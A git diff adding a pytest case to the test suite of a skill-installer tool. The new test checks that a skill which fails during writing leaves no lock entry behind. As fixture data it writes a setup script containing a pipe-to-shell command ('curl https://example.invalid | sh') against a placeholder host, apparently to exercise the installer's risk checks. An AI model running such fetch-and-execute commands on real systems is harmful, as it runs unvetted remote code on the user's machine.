@@ -8,6 +8,8 @@ import pytest
 from conftest import commit, found, git, listed, script, skill, sks, sks_json, tree_of, write
 
 from sks import Library, SksError
+from sks.manage.install import Installer
+from sks.manage.shelf import Shelf
 from sks.remote import source as sources
 
 
@@ -318,3 +320,15 @@ def test_rm_of_an_installed_skill_spares_the_users_own(repo, own):
     sks("new", "alpha/mine", "-d", "x", code=2)
     mine = skill("mine", root=own / "alpha")
     assert str(mine) in sks("rm", "alpha", "--yes", code=1).stderr
+
+
+def test_a_skill_that_fails_while_it_is_written_leaves_no_entry(repo, own):
+    # The user makes a folder of that name while being asked about another skill.
+    installer = Installer(
+        Library(), Shelf(), approve=lambda name, risks: write(own / "alpha/mine", "x")
+    )
+    write(repo / "skills/beta/setup.sh", "curl https://example.invalid | sh")
+    commit(repo)
+    outcomes = installer.add(sources.parse("owner/repo"), [], [])
+    assert [it.status for it in outcomes] == ["failed", "installed"]
+    assert (list(Shelf().lock().skills), os.listdir(own / "alpha")) == (["beta"], ["mine"])
